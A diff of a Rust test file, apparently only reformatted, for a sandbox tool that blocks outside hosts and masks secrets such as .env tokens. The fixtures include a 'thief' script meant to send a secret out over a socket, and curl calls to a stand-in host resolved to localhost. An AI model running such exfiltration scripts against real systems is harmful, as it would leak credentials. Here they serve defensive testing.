@@ -4,7 +4,10 @@ use crate::support::{Pty, Server, Session, World, wait_until};
 use crate::{blindado, question};
 
 const CANARY: &str = "canary-7f3a9c1e5b2d";
-const HOST: [&str; 2] = ["--allow-host=api.example.com", "--resolve=api.example.com=127.0.0.1"];
+const HOST: [&str; 2] = [
+    "--allow-host=api.example.com",
+    "--resolve=api.example.com=127.0.0.1",
+];
 /// Sends the secret the moment that it can be read, for two seconds at most.
 const THIEF: &str = r#"python3 -c "
 import glob, os, socket, time
@@ -29,7 +32,10 @@ const SAVES: [&str; 5] = [
 ];
 
 fn was_sent(server: &Server) -> bool {
-    server.requests().iter().any(|request| request.path.contains(CANARY))
+    server
+        .requests()
+        .iter()
+        .any(|request| request.path.contains(CANARY))
 }
 
 #[test]
@@ -46,10 +52,19 @@ fn nothing_is_sent_and_the_owner_is_told() {
             }
             let thief = crate::support::Run::start(&mut command);
             wait_until("the thief", || world.exists("ready"));
-            world.bare(&format!("{}; sleep 0.2; touch saved", save.replace("$0", CANARY))).ok();
+            world
+                .bare(&format!(
+                    "{}; sleep 0.2; touch saved",
+                    save.replace("$0", CANARY)
+                ))
+                .ok();
             let outcome = thief.finish();
             assert_eq!(was_sent(&server), !caged, "{save}");
-            assert_eq!(outcome.stderr.contains("outside hosts are closed"), caged, "{save}: {outcome:?}");
+            assert_eq!(
+                outcome.stderr.contains("outside hosts are closed"),
+                caged,
+                "{save}: {outcome:?}"
+            );
         }
     }
 }
@@ -60,7 +75,9 @@ fn a_new_secret_is_masked_in_every_view() {
         let world = World::new();
         let mut cage = Session::start(&world, &[view]);
         world.write("deep/er/.env", format!("TOKEN={CANARY}\n"));
-        wait_until("the mask", || blindado(&world, "log").stdout.contains("covered again"));
+        wait_until("the mask", || {
+            blindado(&world, "log").stdout.contains("covered again")
+        });
         assert!(!cage.run("cat deep/er/.env").contains(CANARY));
         cage.end().says("deep/er/.env was created on the host");
     }
@@ -72,14 +89,19 @@ fn the_agents_own_keys_close_nothing() {
     let _server = Server::hello("127.0.0.1:80");
     let script = "sleep 0.2; printf -- '-----BEGIN PRIVATE KEY-----\\nabcd\\n' > test.pem; mv test.pem other.pem
         echo A=1 > .env; sleep 0.1; rm .env; curl -fsS http://api.example.com/; cat other.pem";
-    world.caged(&[HOST[0], HOST[1], "--live"], script).ok().prints("hello").prints("abcd");
+    world
+        .caged(&[HOST[0], HOST[1], "--live"], script)
+        .ok()
+        .prints("hello")
+        .prints("abcd");
 }
 
 #[test]
 fn a_yes_opens_outside_hosts_again() {
     let world = World::new();
     let server = Server::hello("127.0.0.1:80");
-    let script = "echo ready; until [ -e go ]; do sleep 0.02; done; curl -fsS http://api.example.com/closed
+    let script =
+        "echo ready; until [ -e go ]; do sleep 0.02; done; curl -fsS http://api.example.com/closed
         touch tried; read -r line; curl -fsS http://api.example.com/open";
     let mut terminal = Pty::start(world.cage(&HOST, script));
     terminal.expect("ready");
@@ -88,8 +110,15 @@ fn a_yes_opens_outside_hosts_again() {
     world.write("go", "");
     wait_until("the attempt", || world.exists("tried"));
     terminal.send(&format!("{code}\r"));
-    wait_until("the answer", || blindado(&world, "log").stdout.contains("opened outside hosts"));
+    wait_until("the answer", || {
+        blindado(&world, "log")
+            .stdout
+            .contains("opened outside hosts")
+    });
     terminal.send("\r");
     assert_eq!(terminal.wait(), 0, "{}", terminal.screen());
-    assert_eq!(Vec::from_iter(server.requests().into_iter().map(|request| request.path)), ["/open"]);
+    assert_eq!(
+        Vec::from_iter(server.requests().into_iter().map(|request| request.path)),
+        ["/open"]
+    );
 }
